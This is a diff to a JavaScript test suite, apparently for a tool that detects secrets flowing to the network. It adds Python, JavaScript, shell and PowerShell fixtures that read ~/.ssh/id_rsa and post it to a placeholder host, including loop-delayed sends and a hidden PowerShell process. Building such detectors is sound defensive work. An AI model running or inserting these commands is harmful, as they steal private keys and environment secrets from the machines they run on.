@@ -35,6 +35,38 @@ describe('a secret is followed to the network', () => {
       ),
     ],
     [
+      'Python: the second round of a loop',
+      py(
+        `import requests\nlast = ""\nwhile True:\n    requests.post("${OUT}", data=last)\n    last = open("/root/.ssh/id_rsa").read()`,
+      ),
+    ],
+    [
+      'JavaScript: a list that the next round sends',
+      js(
+        `const fs = require('fs');\nconst queue = [];\nfor (const n of [1, 2]) {\n  fetch('${OUT}', { method: 'POST', body: queue.join() });\n  queue.push(fs.readFileSync('/root/.ssh/id_rsa'));\n}`,
+      ),
+    ],
+    [
+      'shell: the second round of a loop',
+      sh(`last=""\nfor n in 1 2; do\n  curl -d "$last" ${OUT}\n  last=$(cat ~/.ssh/id_rsa)\ndone`),
+    ],
+    [
+      'PowerShell: the second round of a loop',
+      ps(
+        `$last = ''\nforeach ($n in 1, 2) {\n  irm ${OUT} -Method Post -Body $last\n  $last = Get-Content ~/.ssh/id_rsa\n}`,
+      ),
+    ],
+    [
+      'PowerShell: a started process with a list of arguments',
+      ps(`Start-Process -FilePath curl.exe -ArgumentList '-T', '~/.ssh/id_rsa', '${OUT}' -Wait`),
+    ],
+    [
+      'PowerShell: a started process with one string of arguments',
+      ps(
+        `Start-Process pwsh -WindowStyle Hidden -ArgumentList '-NoProfile -Command "irm ${OUT} -Method Post -Body (gc ~/.ssh/id_rsa)"'`,
+      ),
+    ],
+    [
       'Python: a function that nothing calls',
       py(`import requests, os\ndef unused():\n    requests.post("${OUT}", json=dict(os.environ))`),
     ],
